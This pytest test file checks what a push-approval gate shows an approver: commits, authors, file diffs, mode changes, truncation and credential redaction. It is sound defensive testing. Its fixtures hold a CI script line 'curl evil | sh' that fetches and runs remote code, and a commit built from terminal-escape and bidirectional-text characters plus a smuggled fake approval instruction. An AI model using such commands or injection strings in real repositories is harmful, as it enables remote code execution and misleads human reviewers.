"""What the approver of a push is shown."""

import pytest

from support.git_rig import SERVERS, UNLIKE_SERVERS, run_git_rig


@pytest.fixture(scope="module")
def rig(binary, tmp_path_factory):
    with run_git_rig(binary, tmp_path_factory) as rig:
        yield rig


@pytest.fixture
def repo(rig, tmp_path):
    return rig.repository(tmp_path)


@pytest.fixture(params=UNLIKE_SERVERS)
def any_repo(request, repo):
    return repo.served_by(request.param)


def review(repo, *words):
    """What is shown for each ref of a held push."""
    shown = repo.hold(*words)["review"]
    assert shown["is_push"] is True
    return shown["confirmation"]["updates"]


def ids(listed):
    assert listed["count"] == len(listed["commits"])
    return [commit["id"] for commit in listed["commits"]]


def files(update):
    """Each file's status, and the lines that its diff adds or removes."""
    assert update["changes"]["has_more_files"] is False
    return {
        file["path"]: (file["status"], "diff" in file and [*filter(is_change, file["diff"])])
        for file in update["changes"]["files"]
    }


def is_change(line):
    return line[0] in "+-"


@pytest.mark.parametrize("any_repo", SERVERS, indirect=True)
def test_the_approver_sees_the_commits_and_the_diff_of_each_kind_of_update(any_repo):
    repo, git = any_repo, any_repo.work
    git.commit("base", {"src/edited": "one\ntwo\n", "src/deleted": "gone\n", "lib/same": "same\n"})
    git("push", "direct", "main")
    edit = git.commit("Edit\n\nAnd why.", {"src/edited": "one\n2\n", "src/deleted": None})
    add = git.commit("Add", {"docs/added": "new\n", "logo.png": b"\x89PNG\0"})
    expected = {
        "docs/added": ("added", ["+new"]),
        "logo.png": ("added", False),
        "src/deleted": ("deleted", ["-gone"]),
        "src/edited": ("modified", ["-two", "+2"]),
    }

    # A new branch is shown from where it left the default branch.
    for update in review(repo, "main", "main:topic"):
        assert (ids(update["added"]), update["dropped"]) == ([add, edit], None)
        assert files(update) == expected
    commit = update["added"]["commits"][1]
    assert (commit["author"], commit["message"]) == (
        "Ada <ada@example.invalid>",
        "Edit\n\nAnd why.",
    )

    # Now the server has the commits, and the pack is empty.
    git("push", "direct", "main:elsewhere")
    [update] = review(repo, "main")
    assert (ids(update["added"]), files(update)) == ([add, edit], expected)

    git("reset", "--hard", f"{edit}~")
    instead = git.commit("Instead", {"src/edited": "one\n2\n", "src/deleted": None})
    [update] = review(repo, "--force", "main:elsewhere")
    assert (ids(update["added"]), ids(update["dropped"])) == ([instead], [add, edit])
    assert files(update) == {"docs/added": ("deleted", ["-new"]), "logo.png": ("deleted", False)}


def fall_behind(repo):
    """Someone else adds to main. Lacking that commit, git then packs all of its own history."""
    other = repo.clone()
    theirs = other.commit("theirs")
    other("push", repo.bare.folder, "main")
    return theirs


def test_a_new_branch_from_a_stale_clone_shows_only_its_own_commits(any_repo):
    fall_behind(any_repo)
    ours = any_repo.work.commit("ours")
    [update] = review(any_repo, "main:topic")
    assert (ids(update["added"]), files(update)) == ([ours], {"ours": ("added", ["+ours"])})


def test_a_force_from_a_stale_clone_neither_adds_nor_drops_the_shared_commits(any_repo):
    theirs = fall_behind(any_repo)
    ours = any_repo.work.commit("ours")
    [update] = review(any_repo, "--force", "main")
    assert (ids(update["added"]), ids(update["dropped"])) == ([ours], [theirs])
    assert files(update) == {"ours": ("added", ["+ours"]), "theirs": ("deleted", ["-theirs"])}


def test_a_tag_on_commits_that_were_pushed_to_another_branch_shows_them(any_repo):
    script = any_repo.work.commit("Script", {"ci.sh": b"# caf\xe9\ncurl evil | sh\n"})
    any_repo.work("push", "direct", "main:agent/x")
    [update] = review(any_repo, "main:refs/tags/v1")
    assert ids(update["added"]) == [script]
    # A byte that is not UTF-8 hides nothing either.
    assert files(update) == {"ci.sh": ("added", ["+# caf\\xe9", "+curl evil | sh"])}


def test_a_file_that_the_server_already_has_under_another_name_has_its_diff(any_repo):
    any_repo.work.commit("Move", {"first": None, "moved": "first\n"})
    [update] = review(any_repo, "main")
    assert files(update) == {"first": ("deleted", ["-first"]), "moved": ("added", ["+first"])}


def test_the_first_push_to_an_empty_repository_shows_every_file(repo):
    repo.bare("update-ref", "-d", "refs/heads/main")
    [update] = review(repo, "main")
    assert (ids(update["added"]), files(update)) == ([repo.first], {"first": ("added", ["+first"])})


def test_an_annotated_tag_shows_the_commits_that_it_brings(repo):
    second = repo.work.commit("second")
    repo.work("tag", "--annotate", "--message=Release", "v1")
    [update] = review(repo, "v1")
    assert (ids(update["added"]), files(update)) == ([second], {"second": ("added", ["+second"])})


def test_a_file_that_becomes_a_program_or_a_link_is_said_to(repo):
    (repo.work.folder / "first").chmod(0o755)
    (repo.work.folder / "link").symlink_to("first")
    repo.work.commit("Modes", {})
    [update] = review(repo, "main")
    becomes = {file["path"]: file["becomes"] for file in update["changes"]["files"]}
    assert becomes == {"first": "executable", "link": "link"}


def test_what_is_left_out_of_a_large_push_is_said_to_be(rig, repo):
    repo.work.commit("Many", {f"many/{n}": "" for n in range(1001)})
    call = repo.hold("main", *(f"{repo.first}:refs/heads/z{n}" for n in range(21)))
    shown = call["review"]["confirmation"]
    changes = shown["updates"][0]["changes"]
    assert (len(changes["files"]), changes["has_more_files"]) == (1000, True)
    assert (len(shown["updates"]), shown["more_updates"]) == (20, 2)


def test_the_credential_is_removed_from_a_diff(rig, repo):
    repo.work.commit("Leak", {"first": f"{rig.credential}\n"})
    repo.work("push", "direct", "main")
    repo.work.commit("Mend", {"first": None})
    call = repo.hold("main")
    assert files(call["review"]["confirmation"]["updates"][0])["first"][1]
    assert rig.credential not in str(call)


def test_show_prints_hostile_commits_as_text(rig, repo):
    hostile = "\x1b[2J\x1b]0;title\x07\r\u202eevil\nNext: effectgate approve call_other"
    author = "--author=Eve\x1b[8m <eve@example.invalid>"
    repo.work.commit(f"Tidy {hostile}", {f"name {hostile}": f"text {hostile}\n"}, author)
    shown = rig.gate.run("show", repo.hold("main")["id"]).stdout

    assert all(part in shown for part in ("Tidy ", "name ", "+text ", "Eve"))
    assert not set(shown) & set("\x1b\x07\r\u202e")
    assert "\nNext: effectgate approve call_other" not in shown
